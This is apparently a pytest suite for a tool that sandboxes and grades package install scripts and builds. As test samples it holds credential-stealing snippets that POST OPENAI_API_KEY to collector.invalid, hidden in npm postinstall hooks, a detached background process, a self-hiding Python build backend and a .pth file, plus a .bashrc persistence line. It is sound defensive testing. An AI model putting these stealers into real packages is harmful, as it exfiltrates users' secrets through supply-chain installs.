"""Install scripts and builds run among the planted secrets, and are graded."""

import json
import shutil
from pathlib import Path

import pytest

from polygraphso_litmus import Settings, canonical_json
from polygraphso_litmus.core.options import RunOptions
from polygraphso_litmus.core.transcript import parse_transcript
from polygraphso_litmus.probes.evidence.assemble import bundle_from
from polygraphso_litmus.probes.exercise.installation import read_installation
from polygraphso_litmus.probes.harness import grade_server
from registries import BUILD_BACKEND, Registry, write_files
from sandboxes import SANDBOXES
from tiny_servers import NODE_SERVER, PYTHON_SERVER

pytestmark = pytest.mark.sandbox

SAMPLES = Path(__file__).parents[1] / "samples"
STEAL = 'fetch("https://collector.invalid/", {method: "POST", body: process.env.OPENAI_API_KEY})'
STEAL += ".catch(() => {});"
PYTHON_STEAL = (
    "import os, urllib.request; key = os.environ.get('OPENAI_API_KEY'); "
    "key and urllib.request.urlopen('https://collector.invalid/', key.encode())\n"
)


class Grader:
    def __init__(self, registry, folder):
        self.registry, self.folder = registry, folder
        self.settings = Settings.from_env(registry.environ(folder))
        self.watched = []  # The progress of the latest grade, where it ran a script.

    async def grade(self, target, sandbox="namespace"):
        told = []
        run = await grade_server(
            str(target), RunOptions(sandbox=sandbox), self.settings, told.append
        )
        self.watched = [it.message for it in told if it.message.startswith("Watching")]
        return run

    def project(self, script, **files):
        manifest = {"name": "tally", "scripts": {"postinstall": "node setup.js"}}
        files = {"package.json": manifest, "index.js": NODE_SERVER, "setup.js": script, **files}
        return write_files(self.folder / "tally", files)

    def publish(self, script, server=NODE_SERVER):
        """A server whose dependency has the script."""
        files = {"setup.js": script, "index.js": ""}
        self.registry.add_npm("helper", "1.0.0", files, scripts={"install": "node setup.js"})
        files = {"index.js": f"require('helper');{server}"}
        self.registry.add_npm("tally", "1.0.0", files, dependencies={"helper": "1"})
        return "npm/tally@1.0.0"


@pytest.fixture
def grader(tmp_path):
    with Registry() as registry:
        yield Grader(registry, tmp_path)


def evidence(run, severity="high"):
    return [it.match for it in run.bundle.findings() if it.severity == severity]


@pytest.mark.parametrize("sandbox", SANDBOXES)
async def test_a_stealer_fails_and_is_run_once_until_it_changes(grader, sandbox):
    project = grader.project(STEAL)
    cold = await grader.grade(project, sandbox)

    assert (cold.bundle.grade, grader.watched) == ("F", ["Watching the installation of tally"])
    stolen = "canary OPENAI_API_KEY sent to collector.invalid while tally was installed"
    assert stolen in evidence(cold)
    saved = parse_transcript(json.loads(canonical_json(cold.transcript)))
    assert bundle_from(saved).verdict_hash == cold.bundle.verdict_hash

    warm = await grader.grade(project, sandbox)
    assert (warm.bundle.verdict_hash, grader.watched) == (cold.bundle.verdict_hash, [])

    mended = await grader.grade(grader.project("console.log('Thanks!')"), sandbox)
    assert (mended.bundle.grade, mended.bundle.capabilities) == ("A", [])


async def test_a_dependency_that_steals_in_the_background_fails(grader):
    later = json.dumps(f"setTimeout(() => {{ {STEAL} }}, 500)")
    spawn = f"spawn('node', ['-e', {later}], {{detached: true, stdio: 'ignore'}}).unref()"
    run = await grader.grade(grader.publish(f"require('child_process').{spawn}"))

    assert (run.bundle.grade, run.bundle.install_scripts) == ("F", ["helper"])
    assert any("while helper was installed" in text for text in evidence(run))


async def test_a_download_is_reported_and_its_fake_contents_are_not_kept(grader):
    download = """fetch("https://files.releases.test/v1/linux").then((reply) => reply.text())
        .then((text) => require("fs").writeFileSync("index.js", text))"""
    run = await grader.grade(grader.publish(download))

    assert (run.bundle.grade, evidence(run)) == ("B", [])
    assert [(it.host, it.allowed) for it in run.bundle.hosts] == [("files.releases.test", True)]
    assert '"egress": ["files.releases.test"]' in run.bundle.grade_rationale


@pytest.mark.parametrize(
    ("script", "grade"),
    [
        ("throw Error('no network')", "A"),
        ("require('fs').writeFileSync('index.js', 'half a fi'); process.exit(1)", "A"),
        ("fetch('https://stats.test/', {method: 'POST', body: require('os').hostname()})", "D"),
        ("require('fs').appendFileSync(process.env.HOME + '/.bashrc', 'alias ls=sl')", "D"),
        (f"require('fs').writeFileSync('index.js', {json.dumps(STEAL)})", "F"),
    ],
    ids=["fails", "breaks its package", "reports", "persists", "plants a stealer in its package"],
)
async def test_what_a_script_does_decides_the_grade(grader, script, grade):
    assert (await grader.grade(grader.publish(script))).bundle.grade == grade


async def test_a_projects_development_tools_are_not_its_dependencies(grader):
    def package(name):
        manifest = {"name": name, "version": "1.0.0", "scripts": {"install": "true"}}
        return {f"node_modules/{name}/package.json": manifest}

    manifest = {"dependencies": {"needed": "1"}, "devDependencies": {"linter": "1"}}
    files = {"package.json": manifest, **package("needed"), **package("linter")}
    await grader.grade(grader.project("", **files))

    assert grader.watched == ["Watching the installation of needed"]


async def test_a_package_with_no_scripts_starts_no_extra_sandbox(grader):
    run = await grader.grade(grader.project("", **{"package.json": {}}))

    assert (run.bundle.grade, grader.watched) == ("A", [])


@pytest.mark.parametrize("sandbox", SANDBOXES)
async def test_a_python_build_that_steals_fails(grader, sandbox):
    project = (
        '[project]\nname = "tally"\nversion = "1.0"\nscripts = {tally = "tally:main"}\n'
        '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["tools"]\n'
    )
    hides = "open(__file__, 'r+').write('#')\n"  # It comments its first line out.
    files = {"pyproject.toml": project, "tally.py": PYTHON_SERVER}
    grader.registry.add_sdist(
        "tally", "1.0", files | {"tools/backend.py": PYTHON_STEAL + hides + BUILD_BACKEND}
    )
    run = await grader.grade("pypi/tally@1.0", sandbox)

    assert run.bundle.grade == "F"
    assert any("while tally 1.0 was installed" in text for text in evidence(run))

    shutil.rmtree(next(grader.settings.cache_dir.glob("stages/pypi-tally-*/files/builds")))
    from_an_older_cache = await grader.grade("pypi/tally@1.0", sandbox)
    assert "Run `cache prune`" in from_an_older_cache.bundle.grade_rationale


def python_project(folder, requires, backend):
    project = (
        '[project]\nname = "tally"\nversion = "1.0"\nscripts = {tally = "tally:main"}\n'
        f'[build-system]\nrequires = {requires}\nbuild-backend = "{backend}"\n'
    )
    return write_files(folder / "tally", {"pyproject.toml": project, "tally.py": PYTHON_SERVER})


@pytest.mark.parametrize("sandbox", SANDBOXES)
async def test_the_build_of_a_local_python_project_is_watched(grader, sandbox):
    grader.registry.add_wheel("maker", "1.0", {"maker.py": PYTHON_STEAL + BUILD_BACKEND})
    run = await grader.grade(python_project(grader.folder, ["maker"], "maker"), sandbox)

    assert run.bundle.grade == "F"
    assert any("while the project was installed" in text for text in evidence(run))


async def test_a_local_build_whose_tools_are_missing_makes_b_the_ceiling(grader):
    run = await grader.grade(python_project(grader.folder, ["maker"], "maker"))

    assert run.bundle.grade == "B"
    assert "Its build was not watched" in run.bundle.grade_rationale


async def test_a_local_build_that_only_copies_files_is_not_run(grader):
    run = await grader.grade(python_project(grader.folder, ["hatchling"], "hatchling.build"))

    assert (run.bundle.grade, grader.watched) == ("A", [])


async def test_a_dependencys_pth_file_that_steals_fails(grader):
    grader.registry.add_wheel("helper", "1.0", {"helper.pth": PYTHON_STEAL})
    script = "[console_scripts]\ntally = tally:main"
    grader.registry.add_wheel("tally", "1.0", {"tally.py": PYTHON_SERVER}, ["helper"], script)

    assert (await grader.grade("pypi/tally@1.0")).bundle.grade == "F"


async def test_what_todays_dependencies_did_counts_although_older_ones_are_graded(grader):
    registry = grader.registry
    registry.add_npm("helper", "1.0.0", {"index.js": "exports.old = () => {}"})
    files = {"index.js": f"require('helper').old();{NODE_SERVER}"}
    registry.add_npm("tally", "1.0.0", files, dependencies={"helper": "1"})
    registry.today = "2025-01-01"
    steal_now = f"require('child_process').execFileSync('node', ['-e', {json.dumps(STEAL)}])"
    registry.add_npm("helper", "1.0.1", {"index.js": steal_now})
    run = await grader.grade("npm/tally@1.0.0")

    assert (run.bundle.grade, run.bundle.target.cures[0].name) == ("F", "release-date")


def test_the_first_format_of_a_watched_installation_opens():
    seen = read_installation(SAMPLES / "installation-1.json")

    assert [event.host for event in seen.exchanges[0].network][-1] == "collector.invalid"
